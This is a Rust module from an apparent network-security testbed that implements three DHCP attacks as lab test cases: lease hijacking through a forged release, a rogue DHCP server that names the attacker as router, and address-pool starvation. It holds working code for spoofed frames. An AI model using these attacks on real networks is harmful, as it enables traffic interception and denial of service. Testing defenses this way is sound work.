//! Attacks by way of DHCP.

use std::{collections::BTreeSet, net::Ipv4Addr, time::Duration};

use anyhow::{Context, Result};
use dhcproto::v4::{DhcpOption, MessageType};

use super::{Attack, Needs, Stage};
use crate::{
    lab::frames::{dhcp, dhcp_frame, dhcp_reply},
    testbed::Host,
    wire::MacAddr,
};

const NO_ADDRESS: Ipv4Addr = Ipv4Addr::UNSPECIFIED;
const MOMENT: Duration = Duration::from_millis(100);
/// The made-up clients of a starvation attack. It has won when half of them hold an offer.
const CLIENTS: u8 = 32;

pub const ATTACKS: &[Attack] = &[
    Attack {
        name: "persona-hijack",
        about: "releases the victim's lease in its name, then leases the address itself",
        goal: "it is leased the victim's address",
        needs: Needs::Dhcp,
        caveat: None,
        play: persona_hijack,
    },
    Attack {
        name: "rogue-dhcp",
        about: "answers a client's DHCP request",
        goal: "the client gets its offer",
        needs: Needs::Dhcp,
        caveat: None,
        play: rogue_server,
    },
    Attack {
        name: "dhcp-starvation",
        about: "asks for addresses for many made-up clients",
        goal: "it holds 16 of the pool's addresses",
        needs: Needs::Dhcp,
        caveat: None,
        play: starvation,
    },
];

fn from_client(mac: MacAddr, kind: MessageType, wanted: Option<Ipv4Addr>) -> Vec<u8> {
    let options = wanted.map(DhcpOption::RequestedIpAddress).into_iter().collect();
    dhcp_frame((mac, NO_ADDRESS), &dhcp(kind, mac, options))
}

/// The addresses that servers have named to a tapped host, in messages of this kind.
fn answers(stage: &mut Stage, host: &Host, kind: MessageType) -> Result<Vec<Ipv4Addr>> {
    let frames = stage.net.receive(&host.name)?;
    Ok(frames.iter().filter_map(|got| Some(dhcp_reply(&got.frame, kind)?.yiaddr())).collect())
}

/// Takes a lease as an honest client would.
fn lease(stage: &mut Stage, host: &Host) -> Result<Ipv4Addr> {
    stage.net.tap(&host.name)?;
    let mut address = None;
    for (ask, answer) in
        [(MessageType::Discover, MessageType::Offer), (MessageType::Request, MessageType::Ack)]
    {
        let frame = from_client(host.mac, ask, address.take());
        stage.press(
            MOMENT,
            |stage| stage.net.send(&host.name, &frame),
            |stage| {
                address = answers(stage, host, answer)?.pop();
                Ok(address.is_some())
            },
        )?;
    }
    stage.settle()?;
    address.with_context(|| format!("{} got no lease even unattacked", host.name))
}

/// After Jero and others, "Identifier Binding Attacks and Defenses in Software-Defined Networks".
fn persona_hijack(stage: &mut Stage) -> Result<bool> {
    let [thief, victim] = stage.spares();
    let address = lease(stage, &victim)?;
    let mut release = dhcp(MessageType::Release, victim.mac, Vec::new());
    release.set_ciaddr(address);
    // In the victim's name throughout, and then from its own MAC in case that is what is checked.
    let frames = [
        dhcp_frame((victim.mac, address), &release),
        dhcp_frame((thief.mac, NO_ADDRESS), &release),
        from_client(thief.mac, MessageType::Request, Some(address)),
    ];
    stage.net.tap(&thief.name)?;
    stage.press(
        2 * MOMENT,
        |stage| frames.iter().try_for_each(|frame| stage.net.send(&thief.name, frame)),
        |stage| Ok(answers(stage, &thief, MessageType::Ack)?.contains(&address)),
    )
}

fn rogue_server(stage: &mut Stage) -> Result<bool> {
    let ([_, client], rogue) = (stage.spares(), stage.attacker.clone());
    let bait = Ipv4Addr::new(192, 0, 2, 66);
    let mut offer =
        dhcp(MessageType::Offer, client.mac, vec![DhcpOption::Router(vec![rogue.ipv4])]);
    offer.set_yiaddr(bait);
    let discover = from_client(client.mac, MessageType::Discover, None);
    let offer = dhcp_frame((rogue.mac, rogue.ipv4), &offer);
    stage.net.tap(&client.name)?;
    stage.press(
        MOMENT,
        |stage| stage.net.send(&client.name, &discover).and(stage.net.send(&rogue.name, &offer)),
        |stage| Ok(answers(stage, &client, MessageType::Offer)?.contains(&bait)),
    )
}

fn starvation(stage: &mut Stage) -> Result<bool> {
    let [spare, _] = stage.spares();
    let mut clients = (0..CLIENTS).map(|n| MacAddr([0x02, 0xba, 0xd0, 0, 1, n])).cycle();
    let mut held = BTreeSet::new();
    stage.net.tap(&spare.name)?;
    stage.press(
        3 * MOMENT,
        |stage| {
            let mut burst = clients.by_ref().take(8);
            burst.try_for_each(|mac| {
                stage.net.send(&spare.name, &from_client(mac, MessageType::Discover, None))
            })
        },
        |stage| {
            held.extend(answers(stage, &spare, MessageType::Offer)?);
            Ok(held.len() >= usize::from(CLIENTS / 2))
        },
    )
}
